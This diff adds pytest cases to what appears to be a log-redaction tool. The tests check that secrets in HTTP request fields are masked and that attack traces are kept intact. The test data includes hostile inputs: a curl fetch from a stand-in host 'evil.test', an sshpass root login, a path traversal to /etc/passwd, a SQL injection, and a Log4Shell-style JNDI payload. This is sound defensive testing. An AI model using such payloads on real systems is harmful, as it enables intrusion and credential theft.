@@ -139,3 +139,54 @@ def test_a_user_agent_may_quote_a_url_with_credentials():
         "bot (+https://<hidden 1>@example.com/)",
         "Mozilla/5.0 (X11; rv:128.0)",
     ]
+
+
+TOKEN = "s3A9f8b7C6d5e4F3a2b1c0d9e8f7a6b5c4d3"
+
+
+@pytest.mark.parametrize(
+    "template",
+    [
+        "/a?x=ghp_#&y=1",
+        "/a?next=%2Fb%3Fx%3Dsk_live_#",
+        '{"x": "xoxb-#"}',
+        "/maps?k=AIza#",
+        "/a?h=Bearer%20#",
+        "X-Upstream: Basic # | DNT: 1",
+        "/account/reset-password/#?lang=en",
+        "/reset/MTI/#/",
+        "/api/v1/token/#",
+        "/user/bob/password/#/go",
+        "/services/T0001/B0002/#",
+        "/api/webhooks/123/#",
+        "/app/(S(#))/page.aspx",
+        "/r?to=ftp%3A%2F%2F#%40site.test",
+        "u=bob&p=#&go=1",
+        "senha=#&cardNumber=#&authCode=#&_csrf=#",
+        "cmd=curl -s -u bob:# http://evil.test/x.sh",
+        "cmd=sshpass -p # ssh root@10.0.0.1",
+        "-----BEGIN RSA PRIVATE KEY-----#-----END RSA PRIVATE KEY-----",
+    ],
+)
+def test_secrets_by_their_shape_or_place(template):
+    once = masked(pl.DataFrame({"request_body": [template.replace("#", TOKEN)]}), HTTP)
+    assert once["request_body"].str.replace_all(r"<hidden \d+>", "#").item() == template
+    assert masked(once, HTTP).equals(once)
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "/download/d41d8cd98f00b204e9800998ecf8427e",
+        "/auth/../../../../etc/passwd",
+        "/session/d41d8cd98f00b204e9800998ecf8427e.php",
+        "/password/reset",
+        "/keys/how-to-rotate-in-2024",
+        "/a?p=1' UNION SELECT 1--",
+        "/a?x=${jndi:ldap://203.0.113.9/Basic/Command/Base64/d2dldCBodHRw}",
+        "/docs/npm_configuration_reference_guide",
+        "q=basic understanding of bearer certificates",
+    ],
+)
+def test_evidence_is_not_taken_for_a_secret(text):
+    assert masked(pl.DataFrame({"uri": [text]}), HTTP)["uri"].item() == text
